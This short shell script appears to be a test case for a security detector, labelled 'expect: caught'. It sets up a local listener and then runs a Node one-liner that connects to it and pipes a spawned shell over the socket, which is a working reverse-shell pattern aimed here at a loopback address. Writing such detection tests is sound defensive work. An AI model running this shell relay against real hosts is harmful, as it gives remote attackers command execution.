# Node relays a connection to a shell.
# expect: caught
timeout 8 python3 -c '
import socket
s = socket.create_server(("127.0.0.9", 4500))
open("ready", "w").close()
c, _ = s.accept()
c.sendall(b"id\nexit\n")
while c.recv(4096): pass
' &
for _ in {1..40}; do { : < ready; } 2>/dev/null && break; sleep 0.1; done
timeout 5 node -e '
const c = require("net").connect(4500, "127.0.0.9", () => {
  const p = require("child_process").spawn("sh");
  c.pipe(p.stdin); p.stdout.pipe(c);
});'
